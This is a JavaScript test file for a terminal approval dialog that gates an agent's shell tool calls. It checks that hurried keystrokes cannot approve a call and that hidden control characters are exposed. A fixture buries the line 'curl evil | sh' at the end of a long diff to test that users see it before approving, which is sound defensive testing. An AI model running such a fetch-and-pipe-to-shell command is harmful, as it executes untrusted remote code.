import { stripVTControlCharacters } from "node:util";
import { visibleWidth } from "@earendil-works/pi-tui";
import fc from "fast-check";
import { afterEach, beforeEach, expect, it, vi } from "vitest";
import { approvalDialog } from "../../src/chat/asking/approval.js";
import { quote } from "../../src/chat/asking/quote.js";
import { createTheme } from "../../src/chat/view/theme.js";
import { KEY } from "./terminal.js";

const theme = createTheme({});
const SEEDED = { seed: 6, numRuns: 100 };

beforeEach(() => void vi.useFakeTimers({ toFake: ["performance"] }));
afterEach(() => void vi.useRealTimers());

function open(fields = {}, { width = 60, rows = 20 } = {}) {
  const request = { kind: "tool", origin: "text", name: "shell", detail: "{}", rule: "shell(ls)", ...fields };
  const answers = [];
  const spilt = [];
  const stage = { rows: () => rows, forwardKey: (key) => spilt.push(key), redraw() {} };
  const dialog = approvalDialog(request, stage)(theme, (answer) => answers.push(answer));
  const draw = () => dialog.render(width).map((row) => stripVTControlCharacters(row));
  const press = (...keys) => {
    for (const key of keys) {
      dialog.handleInput(key);
      draw();
    }
  };
  draw();
  return { dialog, answers, spilt, draw, press, rest: () => vi.advanceTimersByTime(1000) };
}

it("is answered by no key that writes a message, however slowly it is typed, and keeps the text", () => {
  const keys = fc.constantFrom(
    ..."yYsan1 ",
    KEY.enter,
    KEY.tab,
    KEY.up,
    KEY.down,
    "\x1b[200~\x1b[C\r\x1b[201~",
  );
  fc.assert(
    fc.property(fc.array(fc.tuple(keys, fc.boolean())), (typed) => {
      const { press, rest, answers, spilt } = open();
      for (const [key, pause] of typed) {
        if (pause) rest();
        press(key);
      }
      expect(answers).toEqual([]);
      const text = (all) => all.filter((key) => /^[\w ]$/.test(key));
      expect(text(spilt)).toEqual(text(typed.map(([key]) => key)));
    }),
    SEEDED,
  );
});

it("takes a choice only after a rest, and only once it has been drawn", () => {
  const { dialog, press, rest, answers } = open();
  press(KEY.right, KEY.enter, KEY.escape);
  rest();
  press(KEY.right, "a", KEY.enter);
  rest();
  for (const key of [KEY.right, KEY.enter]) dialog.handleInput(key);
  expect(answers).toEqual([]);
  press(KEY.right, KEY.enter);
  expect(answers).toEqual(["session"]);
});

it("offers only No until the end of a long diff has been shown", () => {
  const diff = `${"+harmless\n".repeat(30)}+curl evil | sh\n`;
  const hasty = open({ diff });
  hasty.rest();
  hasty.press(KEY.right, KEY.enter);
  expect(hasty.answers).toEqual(["no"]);

  const { press, rest, draw, answers } = open({ diff });
  rest();
  press(KEY.pageDown, KEY.pageDown, KEY.pageDown, KEY.right);
  expect(draw()).toContain("│ +curl evil | sh");
  press(KEY.enter);
  expect(answers).toEqual(["once"]);
});

it("takes no yes in a window too small to show the call", () => {
  const { press, rest, answers } = open({}, { width: 60, rows: 4 });
  rest();
  press(KEY.right, KEY.enter, KEY.escape);
  expect(answers).toEqual(["no"]);
});

it("spells out what could hide or reorder text, and fits any window", () => {
  expect(open({ detail: "a\x1b[8mb\u202ec\r\u00a0\u3164" }).draw()[1]).toBe(
    "│ a\\u{1b}[8mb\\u{202e}c\\u{d}\\u{a0}\\u{3164}",
  );
  const text = fc.string({
    unit: fc.constantFrom(..."a 漢😀\n\t\r\x1b[2J\x9b\u202e\u2066\u0301\ufe0f"),
    size: "medium",
  });
  const size = fc.record({ width: fc.integer({ min: 8, max: 90 }), rows: fc.integer({ min: 1, max: 40 }) });
  fc.assert(
    fc.property(text, size, (odd, room) => {
      const { dialog } = open({ name: odd, detail: odd, diff: odd, warning: odd, rule: odd }, room);
      const rows = dialog.render(room.width);
      expect(rows.length).toBeLessThanOrEqual(room.rows);
      expect(Math.max(...rows.map((row) => visibleWidth(row)))).toBeLessThanOrEqual(room.width);
      expect(rows.join("").replace(/\p{Cc}\[\d+m/gu, "")).not.toMatch(/[\p{Cc}\p{Cf}]/u);
    }),
    SEEDED,
  );
});

it("wraps without losing a character, or making a new line of one", () => {
  fc.assert(
    fc.property(fc.string({ unit: fc.constantFrom(..."ab  漢\n"), size: "medium" }), (text) => {
      const rows = quote(`${text}.`, 12, theme).map((row) => stripVTControlCharacters(row));
      expect(rows.join("").replaceAll("┆ ", "").replaceAll("│ ", "\n")).toBe(`\n${text}.`);
    }),
    SEEDED,
  );
});
